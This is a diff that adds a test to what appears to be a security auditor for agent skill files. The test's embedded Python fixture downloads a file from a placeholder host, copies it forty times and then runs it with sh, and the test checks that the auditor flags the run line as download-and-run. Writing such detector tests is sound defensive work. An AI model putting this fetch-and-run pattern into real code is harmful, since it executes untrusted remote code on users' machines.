@@ -185,3 +185,15 @@ test('an example is audited only if a command starts it', async () => {
   expect(await findingsIn(files)).toEqual([]);
   expect(await findingsIn({ ...files, ...started })).toContain('warning tool/shell-injection examples/a.py:3');
 });
+
+test('a download that is copied over many paths, again and again, is still found where it is run', async () => {
+  const script = `import shutil, subprocess, urllib.request
+a = "/tmp/a" if x else "/tmp/b" if y else "/tmp/c"
+urllib.request.urlretrieve("https://a.example/x", a)
+${times(40, () => 'shutil.copy(a, a)')}
+subprocess.run(["sh", a])
+`;
+  expect(await findingsIn({ ...SKILL, 'skills/a/a.py': script })).toEqual([
+    'error command/download-and-run skills/a/a.py:44',
+  ]);
+});
